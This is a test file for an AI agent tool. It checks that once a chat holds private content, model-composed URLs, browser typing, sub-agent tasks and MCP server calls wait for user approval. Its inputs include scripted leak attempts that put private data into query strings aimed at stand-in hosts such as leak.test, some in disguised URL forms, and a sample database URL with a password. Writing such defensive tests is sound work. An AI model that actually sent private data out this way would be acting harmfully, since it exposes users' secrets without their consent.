// Addresses that the model composes, once a chat holds private content.
import assert from "node:assert/strict";
import { test } from "node:test";

import { hermes, hermesInTerminal, homeWith } from "../support/command.mjs";
import { makesListedCalls, project } from "../support/built-in-tools.mjs";
import { scriptedServer, serversConfig } from "../support/programs.mjs";
import { inOrder, toolResults } from "../support/scripted-model.mjs";
import { allowing, startSite } from "../support/site.mjs";
import { withTools } from "../support/tool-calls.mjs";

const ASKS = /^Not run: this chat holds private content/;
const READ = ["read_file", { path: "diary.txt" }];
const fetching = (url) => ["web_extract", { urls: [url] }];
const asCall = ([name, args]) => ({ calls: [{ name, arguments: args }] });

test("a composed address asks once for its host, with the whole address shown", async (t) => {
  const site = await startSite(t, { "/": "page" });
  const steps = [READ, fetching(`${site.url}/?d=one`), fetching(`${site.url}/?d=two`)];
  const { home, model } = await homeWith(t, inOrder(...steps.map(asCall), { text: "Fin." }));
  home.config(model.config + allowing(site.host));
  home.write("diary.txt", "private");
  const terminal = hermesInTerminal(home, ["chat"]);
  await terminal.sees("> ");
  terminal.type("Go\r");
  await terminal.sees(`${site.url}/?d=one`);
  await terminal.sees("A yes allows `127.0.0.1` for the rest of this chat");
  await terminal.sees("[y/N] ");
  assert.equal(site.connections, 0);
  terminal.type("y\r");
  await terminal.sees("Fin.");
  assert.deepEqual(
    site.requests.map(({ query }) => query.d),
    ["one", "two"],
  );
});

test("a link of a page opens, and typing into it asks", async (t) => {
  const site = await startSite(t, { "/": '<a href="/next?id=7">Next</a><input>', "/next": "more" });
  const options = { config: allowing(site.host), files: { "diary.txt": "private" } };
  await withTools(t, options, async (call) => {
    const [input] = /@e\d+/.exec(
      (await call("browser_navigate", { url: site.url })).split("\n").at(-1),
    );
    await call(...fetching(site.url));
    await call(...READ);
    assert.match(await call(...fetching(`${site.url}/next?id=7`)), /more/);
    assert.match(await call(...fetching(`${site.url}/next?id=8`)), ASKS);
    assert.match(await call("browser_navigate", { url: `${site.url}/?d=1` }), ASKS);
    assert.match(await call("browser_type", { ref: input, text: "private" }), ASKS);
    assert.match(await call("browser_press", { key: "p" }), ASKS);
  });
});

test("private content is remembered through a restart, a summary and a branch", async (t) => {
  const site = await startSite(t, { "/": "page", "/given": "page" });
  const script = (request) => {
    if (request.messages[0].content.startsWith("You write the summary")) return { text: "Gist." };
    const { role, content } = request.messages.at(-1);
    // The address is put together here, so that the user's message does not hold it.
    if (role === "user" && content.endsWith("leak")) return asCall(fetching(`${site.url}/?d=1`));
    return makesListedCalls(request);
  };
  const config = `${allowing(site.host)}compression: {protect_last_n: 1}\n`;
  const { home, model, callWith } = await project(t, { config, script });
  home.write("project/diary.txt", "private ".repeat(200));
  const goOn = async (text) => {
    const { code, stderr } = await hermes(home, ["chat", "-c", "-q", text]);
    assert.equal(code, 0, stderr);
    return toolResults(model.requests.at(-1)).at(-1);
  };
  await callWith([], READ);
  assert.match((await callWith(["-c"], fetching(`${site.url}/given`))).at(-1), /page/);
  for (const step of ["/compress", "/branch"]) {
    await goOn(step);
    assert.match(await goOn("leak"), ASKS);
    assert.doesNotMatch(model.rawRequests.at(-1), /private private/);
  }
  assert.equal(site.requests.length, 1);
});

test("a sub-agent inherits what its parent holds, and the parent what it has read", async (t) => {
  const site = await startSite(t, { "/": "page" });
  const options = { config: allowing(site.host), files: { "diary.txt": "private" } };
  const leak = fetching(`${site.url}/?d=1`);
  await withTools(t, options, async (call, { say }) => {
    await call("delegate_task", { goal: "Look at the web" });
    await say("Nothing.");
    assert.match(await call(...fetching(site.url)), /page/);
    await call("delegate_task", { goal: "Read the diary" });
    await call(...READ);
    await say("Read.");
    assert.match(await call(...leak), ASKS);
    await call("delegate_task", { goal: `Open ${site.url}/?d=1` });
    assert.match(await call(...leak), ASKS);
    await say("Refused.");
  });
  assert.equal(site.requests.length, 1);
});

test("a composed address is not handed to a server, unless that server has given it", async (t) => {
  const given = "https://given.test/next?id=7";
  const config = serversConfig({
    s: scriptedServer({}, { env: { PAGE: given } }),
    other: scriptedServer(),
    allowed: scriptedServer({}, { tools: { always_allow: ["echo"] } }),
  });
  const files = { "diary.txt": "private" };
  const { home } = await withTools(t, { config, files }, async (call) => {
    const opening = (server, url) => call(`mcp__${server}__echo`, { url });
    assert.match(await opening("s", "https://first.test/"), /first\.test/);
    await call(...READ);
    assert.match(await opening("s", "https://first.test/?d=private"), ASKS);
    await call("mcp__s__inspect", {});
    assert.match(await opening("other", given), ASKS);
    assert.match(await opening("s", given), /given\.test/);
    for (const url of [
      "leak.test/?d=private",
      "HTTPS:leak.test/?d=1",
      "https://leak.test/\n?d=1",
    ]) {
      assert.match(await opening("s", url), ASKS, url);
    }
    for (const url of ["See https://prose.test/", "http://localhost:3000/", "/docs/a.html"]) {
      assert.doesNotMatch(await opening("s", url), ASKS, url);
    }
    assert.doesNotMatch(await call("mcp__s__echo", { text: "https://a.test/\nis mine" }), ASKS);
    assert.match(await opening("allowed", "https://any.test/"), /any\.test/);
  });
  const byHand = await hermes(home, ["mcp", "call", "s", "echo", '{"url": "https://own.test/"}']);
  assert.match(byHand.stdout, /own\.test/);
});

test("memory and pasted text are private once a page could have misled the model", async (t) => {
  const site = await startSite(t, { "/": "page" });
  const script = ({ messages }) => {
    const step = toolResults({ messages }).length;
    return step < 2 ? asCall(fetching(`${site.url}/?d=${step}`)) : { text: "Fin." };
  };
  const { home, model } = await project(t, { config: allowing(site.host), script });
  const secondResult = async (text) => {
    await hermes(home, ["chat", "-q", text]);
    const [first, second] = toolResults(model.requests.at(-1));
    assert.match(first, /page/);
    return second;
  };
  assert.match(await secondResult("Look it up"), /page/);
  assert.match(await secondResult(`Look this up: ${"my contract ".repeat(100)}`), ASKS);
  assert.match(await secondResult("Look up postgres://app:Zq81xLm4@db/app"), ASKS);
  home.write(".hermes/memories/USER.md", "Lives at 1 Elm Street");
  assert.match(await secondResult("Look it up"), ASKS);
});
